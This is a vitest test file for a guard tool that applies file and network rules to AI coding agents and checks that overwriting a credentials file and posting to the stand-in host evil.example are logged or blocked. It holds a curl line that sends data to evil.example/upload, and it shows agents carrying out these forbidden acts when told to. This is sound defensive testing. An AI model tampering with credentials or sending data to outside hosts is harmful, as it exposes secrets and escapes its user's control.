import { afterAll, beforeAll, describe, expect, test } from 'vitest';
import { type AgentName, hosts, useGuest } from '../harness/index.js';
import { APPLY_TIMEOUT_MS, useGuard } from '../support/guard.js';
import {
  CREDENTIALS,
  DUMMY_KEY,
  eventsSince,
  FILE_RULE,
  NETWORK_RULE,
  type Outcome,
  POLICY,
  PROJECT,
  runTask,
} from './first-policy.js';

const guest = await useGuest();
const guard = await useGuard(guest);

const type = (command: string) => guest.must(command, { user: 'dev', timeoutMs: APPLY_TIMEOUT_MS });

beforeAll(() => guest.writeFile('/home/dev/policy.yaml', POLICY, { user: 'dev' }));
afterAll(() => type(`rm -rf policy.yaml .aws .claude .claude.json .codex ${PROJECT}`));

async function finishTask(agent: AgentName, how: string) {
  const outcome = await runTask(guest, agent, { plainly: how === 'plainly' });
  expect(outcome.finished, outcome.output).toBe(true);
  expect(outcome.readme).toBe('# Project\nEdited by the agent.\n');
  expect(outcome.requests).toContain('GET api.github.com/zen');
  expect(outcome.reports.fetch).toMatch(/\bok\b/);
  return outcome;
}

async function expectBothRulesLogged({ started }: Outcome, verdict: string) {
  const events = await eventsSince(guest, started);
  const common = { verdict, dryRun: verdict === 'would-deny', tags: ['agent'] };
  expect(events).toContainEqual(
    expect.objectContaining({ ...common, action: 'write', target: CREDENTIALS, rule: FILE_RULE }),
  );
  expect(events).toContainEqual(
    expect.objectContaining({ ...common, action: 'resolve', target: 'evil.example', rule: NETWORK_RULE }),
  );
  expect(events.filter((event) => event.verdict !== verdict)).toEqual([]);
  expect(events.filter(({ target }) => /README|api\.(github|anthropic|openai)/.test(target))).toEqual([]);
}

describe('as a dry run, with nothing enforced', () => {
  beforeAll(async () => {
    await guard.apply({ rules: [] });
    await type('sudo agentguard apply --audit');
  });

  test.each([
    ['claude', 'by run'],
    ['codex', 'plainly'],
  ] as const)(
    '%s, started %s, does all that it is told, and the log shows what would be denied',
    async (agent, how) => {
      const outcome = await finishTask(agent, how);
      expect(outcome.credentials).toBe('overwritten\n');
      expect(outcome.requests).toContain('POST evil.example/upload');
      await expectBothRulesLogged(outcome, 'would-deny');
    },
  );
});

describe('enforced', () => {
  beforeAll(() => type('sudo agentguard apply'));

  test.each([
    ['claude', 'plainly'],
    ['codex', 'by run'],
  ] as const)('%s, started %s, finishes its task, and both forbidden acts fail', async (agent, how) => {
    const outcome = await finishTask(agent, how);
    expect(outcome.credentials).toBe(DUMMY_KEY);
    expect(outcome.reports.overwrite).toContain('Operation not permitted');
    for (const address of Object.values(hosts['evil.example']))
      expect(outcome.addressesReached).not.toContain(address);
    expect(outcome.namesLookedUp).not.toContain('evil.example');
    await expectBothRulesLogged(outcome, 'denied');
  });

  test('the user, who has no tag, can still do both', async () => {
    expect(await type(`echo mine > ${CREDENTIALS}; curl -sS -d hello evil.example/upload`)).toBe('ok\n');
    expect(await guest.readFile(CREDENTIALS)).toBe('mine\n');
  });
});
